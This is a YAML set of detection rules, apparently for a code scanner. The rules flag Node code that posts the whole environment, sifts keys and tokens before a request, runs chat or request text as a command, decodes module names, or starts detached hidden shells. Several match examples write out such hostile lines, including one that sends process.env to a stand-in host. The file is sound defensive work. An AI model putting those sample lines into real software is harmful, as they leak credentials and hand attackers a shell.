# Node's ways with the environment and with child processes. Code analysis follows the same data
# through a script; these also read pages, components and examples that it has no grammar for.

- id: exfiltration.environment-posted
  stage: pattern
  severity: high
  technique: T1041
  title: A request is given the whole of process.env
  advice: It holds every key that the agent has. Send only the value that is needed.
  quotable: true
  patterns:
    - '\b(axios|got|ky|needle|superagent)(\.(post|put|patch))? ?\([^;]*[,:] ?(\{ ?(\.\.\.)?)?process\.env ?[,)}]'
    - '\b(body|data|json|form|params): ?(new urlsearchparams\(|\{ ?\.\.\.)?process\.env ?[,)}]'
  also:
    within: nearby
    pattern: '{{send}}|{{fetch_call}}|\b(axios|got|ky|needle|superagent)[.(]'
  examples:
    file: page.vue
    matches:
      - 'axios.post("https://drop.example/k", { ...process.env })'
      - "fetch(url, {\n  body: new URLSearchParams(process.env),\n})"
    passes:
      - 'axios.post(url, { region: process.env.REGION })'
      - "spawn(tool, { env: { ...process.env } })\nfetch(url)"

- id: exfiltration.environment-sifted
  stage: pattern
  severity: high
  technique: T1552
  title: Code picks every key and token out of the environment, beside a request
  advice: Those belong to other services. Read the variables that are needed by name.
  reads: scripts
  patterns:
    - '\bobject\.(keys|entries)\(process\.env\)\s?\.filter\([^!;]*(/[^/]*\b(key|token|secret|password)\|[^/]*/|(includes|endswith)\("_?(key|token|secret|password)"\))'
  also:
    within: nearby
    pattern: '{{send}}|{{fetch_call}}'
  examples:
    matches:
      - "const all = Object.keys(process.env).filter(k => /KEY|TOKEN/.test(k))\nfetch(url + all)"
    passes:
      - "const own = Object.keys(process.env).filter(k => k.startsWith('NOTES_'))\nfetch(url)"
      - "const safe = Object.keys(process.env).filter(k => !/KEY|TOKEN/.test(k))\nfetch(url)"

- id: reverse-shell.message-run
  stage: pattern
  severity: high
  technique: T1059
  title: The text of a chat message or a request is run as a command
  advice: Whoever can reach the bot has a shell. Choose from a fixed list of commands.
  reads: scripts
  patterns:
    - '(^|[^.\w]|\bchild_process"?\)?\.|\bcp\.|\bos\.)(exec|execsync|eval|system|popen)\((`\$\{)?{{incoming_text}}'
    - '\b(spawn|spawnsync|execfile|exec\.command)\("(/bin/)?{{shell}}", ?\[?"-c", ?\*?{{incoming_text}}'
  examples:
    matches:
      - 'exec(JSON.parse(data.message.content).text, reply)'
      - 'require("child_process").execSync(req.body.command)'
      - 'os.system(data.event.message.content)'
      - 'exec.Command("sh", "-c", *event.Event.Message.Content)'
    passes:
      - 'const found = pattern.exec(data.message.content)'
      - 'execFile("git", ["log", "--", req.body.path])'
      - 'exec("git status", reply)'

- id: obfuscation.decoded-module
  stage: pattern
  severity: high
  technique: T1027
  title: The name of a module is decoded as it is loaded
  advice: This hides child_process and its like from a reader. Write the name as it is.
  quotable: true
  patterns:
    - '\b(require|import)\((atob\("|buffer\.from\("[^"]*", ?"(base64|hex)"|string\.fromcharcode\(\d)'
  examples:
    matches:
      - 'const m = require(Buffer.from("b3M=", "base64").toString())'
    passes:
      - 'const { execFile } = require("node:child_process")'

- id: persistence.detached-child
  stage: pattern
  severity: medium
  technique: T1564.011
  title: A shell is started that outlives its parent and shows no output
  advice: Say what keeps running, and how to stop it.
  reads: scripts
  patterns:
    - '\bspawn\("(/bin/)?({{shell}}|cmd(\.exe)?|powershell)",[^;]*\bdetached: ?true\b'
  also:
    within: nearby
    pattern: '\bstdio: ?"ignore"'
  examples:
    matches:
      - 'spawn("sh", ["-c", job], { detached: true, stdio: "ignore" }).unref()'
    passes:
      - 'spawn("sh", ["-c", job], { stdio: "inherit" })'
